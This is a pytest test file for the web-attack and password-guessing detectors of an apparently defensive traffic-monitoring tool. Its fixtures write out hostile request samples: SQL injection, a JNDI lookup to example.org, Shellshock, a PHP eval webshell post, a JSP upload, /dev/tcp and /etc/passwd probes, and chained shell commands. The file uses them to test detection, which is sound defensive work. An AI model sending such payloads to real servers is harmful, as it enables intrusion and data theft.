"""Attacks on web servers, and ordinary requests that resemble them."""

from base64 import b64encode
from datetime import timedelta
from ipaddress import ip_network
from random import Random
from urllib.parse import quote

import polars as pl
import pytest

from tests.capture.frames import in_turn, pcap
from tests.capture.web import connection, request, response
from tests.traffic import CLIENT, OUTSIDE, SERVER, START, batch, calls, hosts, talk, told
from tocsin.detectors.behaviours import behaviours
from tocsin.detectors.web.attack import WebAttack
from tocsin.detectors.web.guessing import WebGuessing
from tocsin.detectors.web.request_model import REQUEST
from tocsin.records.address import to_number
from tocsin.records.batch import concat_batches, resize_batches
from tocsin.records.events.http import HTTP
from tocsin.records.events.login import LOGIN
from tocsin.records.requests import safe_requests
from tocsin.runtime.pipeline import Pipeline
from tocsin.sources.format import Reading
from tocsin.sources.reading import read_batches
from tocsin.triage.settings import Settings
from tocsin.verdict.tuning import Tuning

WEB = Pipeline([WebAttack(), WebGuessing()])
BROWSER, HEADERS = "Mozilla/5.0 (X11)", "Host,User-Agent,Accept,Accept-Language"
INJECTION = "/item?id=" + quote("1' union select 1,version()-- -")
LOOKUP = "/?a=" + quote("${jndi:ldap://example.org/a}")
UPLOAD = 'Content-Disposition: form-data; name="f"; filename="a.jsp"\r\n'


def ends(second, src, dst):
    time = START + timedelta(seconds=second)
    return {"time": time, "src_ip": to_number(src), "dst_ip": to_number(dst), "dst_port": 80}


def ask(second, uri="/", status=200, body=None, src=CLIENT, dst=SERVER, **columns):
    usual = {
        "method": "POST" if body else "GET", "host": dst, "user_agent": BROWSER, "referrer": "",
        "headers": HEADERS, "request_bytes": len(body or ""), "response_bytes": 900,
        "request_entropy": 0.7 if body else None,
    }  # fmt: skip
    return ends(second, src, dst) | usual | {"uri": uri, "status": status, "body": body} | columns


def events(requests):
    overrides = {"src_ip": pl.UInt128, "dst_ip": pl.UInt128}
    raw = pl.DataFrame(requests, schema_overrides=overrides, infer_schema_length=None)
    return HTTP.conform(safe_requests(raw))


def detect(requests, flows=(), logins=(), rows=1 << 20):
    whole = batch(flows, events={LOGIN: logins}).with_events({HTTP: events(requests)})
    return WEB.run(resize_batches([whole], rows))


def signals(detection):
    (incident,) = detection
    return {name.partition(".")[2] for name in incident.signals}


def blob(n):
    return b64encode(Random(n).randbytes(90)).decode()


def shell(src=CLIENT, dst=SERVER, **columns):
    return [
        ask(9 * n, "/up/a.jsp", 200, blob(n), src, dst, response_bytes=40 * 3**n, **columns)
        for n in range(4)
    ]


def path_guessing(src=CLIENT, paths=200):
    return [ask(n / 10, f"/word{n}", 404, src=src) for n in range(paths)]


SHOWS = {
    "quote_break": "a' or 1", "tautology": "1 or 2=2", "union": "1 union/**/select 1",
    "statement": "select a", "sql_probe": "sleep(5)", "sql_catalog": "1 sqlite_master",
    "sql_escape": "load_file(a)", "sql_encoding": "chr(9)", "ldap_filter": "*)(a",
    "traversal": "../../../a", "parent": "../a", "system_file": "/etc/passwd",
    "private_file": "/.git/a", "null_byte": "a\0", "inner_url": "gopher://a",
    "entity": "<!ENTITY a SYSTEM 'b'>", "tag_break": '"><script>', "handler": "<a onclick=b>",
    "script": "javascript:a", "script_proof": "alert(1)", "command": "ls -la",
    "chained_command": "1;id", "shell": "/dev/tcp/a", "survey": "whoami", "code": "eval($a)",
    "php": "<?php", "php_call": "md5(a)", "php_internals": "php://input", "expression": "{{7*7}}",
    "reflection": "a.__class__ ", "lookup": "${jndi:a}", "remote_object": "rmi://a",
    "java_class": " java.io.A", "typed_json": '{"@type":"com.sun.A"}', "process": "getRuntime()",
    "serialized": "rO0ABXNy", "script_upload": UPLOAD, "document": "<img src=a>",
}  # fmt: skip


def test_every_signal_of_a_request_can_hold():
    requests = {name: ask(0, f"/a?q={quote(value)}") for name, value in SHOWS.items()} | {
        "operator": ask(0, "/a?b[$ne]=1"),
        "binary": ask(0, request_content="binary"),
        "none": ask(0, "/a?q=O%27Brien+and+sons"),
    }
    scored = REQUEST.scored(events(list(requests.values())).with_columns(is_script=False), Tuning())
    for signal in REQUEST.signals:
        held = dict(zip(requests, scored[f"request.{signal.name}"], strict=True))
        assert (held[signal.name], held["none"]) == (1, 0), signal.name


@pytest.mark.parametrize(
    "asked",
    [
        ask(0, INJECTION),
        ask(0, "/", user_agent="() { :; }; /bin/bash -c id"),
        ask(0, "/a.php?cmd=whoami"),
        ask(0, "/", user_agent="T(java.lang.Runtime).getRuntime()"),
        ask(0, "/upload", body=UPLOAD),
        ask(0, "/a.jsp", 201, method="PUT"),
        ask(0, "/a.php", body="pass=%40eval(base64_decode($_POST[z]))%3B&z=YQ"),
        ask(0, "/login", body="user=a&password=x%27+or+%271%27%3D%271"),
        ask(0, "/invoker", body="a", request_content="serialized", status=500),
        ask(0, INJECTION, dst=OUTSIDE, host="shop.example"),
    ],
)
def test_one_hostile_request_is_an_attack(asked):
    assert told(detect([asked])) == [("web_attack", "medium", CLIENT)]


def test_searches_queries_and_editors_are_no_attack():
    texts = [
        "men's or women's shoes", "select a, b from c where d = 'e' order by 2", "cat; dog & bird",
        '<p><a href="../a">b</a><img src="c.png"></p>', "Dear {{name}}", "java.io.IOException: a",
    ]  # fmt: skip
    assert not told(detect([ask(n, "/a", body=f"q={quote(it)}") for n, it in enumerate(texts)]))


def test_an_application_repeats_its_odd_request_and_an_attacker_varies():
    def sent(values):
        return detect([ask(n, f"/a?q={quote(it)}", referrer=SERVER) for n, it in enumerate(values)])

    assert told(sent(["ls -la"] * 30)) == [("web_attack", "low", CLIENT)]
    varied = sent(["ls -la", "cat /a/b", "ping -c 1 a", "wget a.example", "uname -a", "rm -f a"])
    assert (told(varied), signals(varied)) == (
        [("web_attack", "medium", CLIENT)],
        {"injection", "variety"},
    )


def test_flows_alone_cannot_be_judged():
    assert set(WEB.run([batch([talk(0, CLIENT, SERVER, 80)])]).unjudged) == {
        "web_attack",
        "web_guessing",
    }


def test_the_summary_says_whether_it_worked():
    (refused,), (accepted,) = (detect([ask(0, INJECTION, status)]) for status in (403, 200))
    assert refused.summary.endswith("Nothing shows that it worked.")
    assert accepted.summary.endswith("the server accepted 1 hostile request.")


def test_a_server_that_calls_out_after_a_strange_request():
    asked, call = [ask(100, LOOKUP, src=OUTSIDE)], talk(101, SERVER, "198.51.100.7", 1389)
    (incident,) = found = detect(asked, [call])
    assert told(found) == [("web_attack", "high", OUTSIDE)]
    assert "then called 198.51.100.7 on TCP port 1389" in incident.summary
    late, usual = (talk(second, SERVER, "198.51.100.7", 1389) for second in (200, 0))
    assert "callback" not in signals(detect(asked, [late])) | signals(detect(asked, [usual, call]))


def test_path_guessing_is_not_a_site_with_broken_links():
    assert told(detect(path_guessing())) == [("web_attack", "medium", CLIENT)]
    assert not told(detect(path_guessing(paths=40) + [ask(n, f"/{n}.png") for n in range(200)]))


def test_a_scanner_that_names_itself():
    found = detect([ask(0, user_agent="Mozilla/5.00 (Nikto/2.5)")])
    assert (told(found), signals(found)) == ([("web_attack", "low", CLIENT)], {"scanner"})


def test_the_internets_failed_probing_is_one_low_incident():
    probes = [
        ask(60 * n, uri, status, src=host, user_agent="sqlmap")
        for n, host in enumerate(hosts(30))
        for uri, status in ((LOOKUP, 200), (INJECTION, 404), ("/.env", 404))
    ]
    (incident,) = detect(probes + path_guessing(OUTSIDE))
    assert (incident.severity, incident.source_count) == ("low", 31)
    working = [ask(n, INJECTION, src=OUTSIDE, response_bytes=99 * n) for n in range(3)]
    assert told(detect(probes + working))[0] == ("web_attack", "medium", OUTSIDE)


def test_an_encrypted_web_shell():
    found = detect(shell(OUTSIDE))
    assert told(found) == [("web_attack", "high", OUTSIDE)]
    assert signals(found) == {"opaque_posts", "no_browser", "varied_answers"}


def test_a_shells_connections_are_not_also_a_channel():
    posts = [ask(60 * n, "/a.jsp", 200, blob(n), OUTSIDE) for n in range(60)]
    whole = batch(calls(OUTSIDE, SERVER, 80, server_name=SERVER)).with_events({HTTP: events(posts)})
    site = Pipeline(behaviours(), Settings(home=(ip_network("203.0.113.0/24"),)))
    assert [(it.kind, it.flows) for it in site.run([whole])] == [("web_attack", 60)]


def test_agents_that_post_encoded_data_are_no_web_shells():
    assert not told(detect(shell(dst=OUTSIDE)))
    api = [it | {"body": '{"sort":"id"}'} for it in shell(user_agent="python-requests")]
    assert not told(detect([*api, ask(0, "/a?sort=id&order=dir", user_agent="python-requests")]))
    assert not told(detect([it for host in hosts(9, "10.1") for it in shell(host, user_agent="A")]))


def test_a_tunnel_through_a_script():
    own = {"headers": "Host,Xqzt", "response_headers": "Date,Wvbn", "response_bytes": 0}
    polls = [ask(n, "/t.php?cmd=read", user_agent="python", **own) for n in range(6)]
    found = detect([ask(0, "/t.php?target=10.0.0.9&port=22", **own), *polls])
    assert signals(found) == {"relay", "empty_answers", "no_browser", "invented_headers"}


def test_cookies_that_are_programs():
    forged = [ask(n, headers="Host,Cookie", cookie_length=1_500 + 90 * n) for n in range(3)]
    assert told(detect(forged)) == [("web_attack", "medium", CLIENT)]
    assert not told(detect([ask(n, cookie_length=2_000) for n in range(9)]))


def test_a_rare_oddity_while_browsing_outside_is_discounted():
    site = {"dst": OUTSIDE, "host": "forum.example"}
    found = detect([ask(0, INJECTION, **site), *(ask(n, f"/{n}", **site) for n in range(50))])
    assert told(found) == [("web_attack", "low", CLIENT)]


def form(count=40, gap=1, uri="/session", body=lambda n: "x" * (n % 5), **columns):
    return [ask(gap * n, uri, body=f"user=a&password={body(n)}", **columns) for n in range(count)]


def basic(outcomes, gap=1):
    common = {"protocol": "http", "user": "admin"}
    logins = [
        ends(gap * n, CLIENT, SERVER) | common | {"success": it} for n, it in enumerate(outcomes)
    ]
    return [ask(gap * n, "/", 200 if it else 401) for n, it in enumerate(outcomes)], (), logins


def test_guessing_at_a_form():
    for tries in (form(), form(uri="/login", body=lambda n: 1000 + n)):
        assert told(detect(tries)) == [("brute_force", "medium", CLIENT)]


def test_guessing_by_basic_authentication_names_the_account_that_fell():
    assert told(detect(*basic([False] * 30))) == [("brute_force", "medium", CLIENT)]
    (incident,) = detect(*basic([False] * 30 + [True]))
    assert incident.severity == "high"
    assert incident.summary.endswith("The password of admin then worked.")


@pytest.mark.parametrize(
    "traffic",
    [
        basic([False] * 99, gap=30),
        basic([False, True] * 40),
        [form(body=lambda n: "same")],
        [form(body=lambda n: "same&text=" + "a" * 9 * n)],
        [form() + [ask(n / 9, "/page") for n in range(300)]],
        [form(dst=OUTSIDE)],
    ],
    ids=["stale", "succeeds", "script", "API", "proxy", "outside"],
)
def test_many_logins_that_are_no_guessing(traffic):
    assert not told(detect(*traffic))


def test_outsiders_that_all_guess_are_low():
    (incident,) = detect([it for host in hosts(3) for it in form(src=host)])
    assert (incident.kind, incident.severity) == ("brute_force", "low")


def test_the_size_of_batches_and_the_order_change_nothing():
    mixed = shell() + path_guessing("10.0.0.31", 60) + form(src="10.0.0.32") + [ask(0, INJECTION)]
    whole, cut = detect(mixed), detect(mixed[::-1], rows=23)
    assert len(told(whole)) == 3
    assert [(it.summary, it.log_odds) for it in whole] == [(it.summary, it.log_odds) for it in cut]


def captured(folder, asked):
    (folder / "a.pcap").write_bytes(pcap(in_turn(*connection(asked, response()))))
    return concat_batches(read_batches(folder / "a.pcap", Reading()))


def test_an_attack_in_any_header_of_a_capture(tmp_path):
    headers = "X-Version: ${jndi:ldap://example.org/a}", "Cookie: a=b; c=" + "select " * 200
    found = captured(tmp_path, request("/", *headers))
    assert found[HTTP]["cookie_length"][0] == pytest.approx(1_400, abs=5)
    assert "sql:" not in found[HTTP]["syntax"][0]
    assert [it.kind for it in WEB.run([found])] == ["web_attack"]


def test_a_capture_and_both_logs_give_the_same_finding(tmp_path):
    agent = "${jndi:ldap://example.org/a}"
    (incident,) = WEB.run([captured(tmp_path, request(INJECTION, f"User-Agent: {agent}"))])
    (source,), (target,) = incident.sources, incident.targets
    logs = {
        "http.log": f'{{"ts":1.7e9,"uid":"C1","id.orig_h":"{source}","id.orig_p":4000,'
        f'"id.resp_h":"{target}","id.resp_p":80,"trans_depth":1,"method":"GET",'
        f'"host":"example.org","uri":"{INJECTION}","user_agent":"{agent}","status_code":200}}',
        "eve.json": f'{{"timestamp":"2024-05-06T08:00:00.000000+0000","flow_id":1,"proto":"TCP",'
        f'"event_type":"http","src_ip":"{source}","src_port":4000,"dest_ip":"{target}",'
        f'"dest_port":80,"http":{{"hostname":"example.org","url":"{INJECTION}",'
        f'"http_method":"GET","http_user_agent":"{agent}","status":200}}}}',
    }
    for name, line in logs.items():
        (tmp_path / name).write_text(line + "\n", encoding="utf-8")
        (logged,) = WEB.run(read_batches(tmp_path / name, Reading()))
        assert (logged.summary, logged.evidence) == (incident.summary, incident.evidence), name
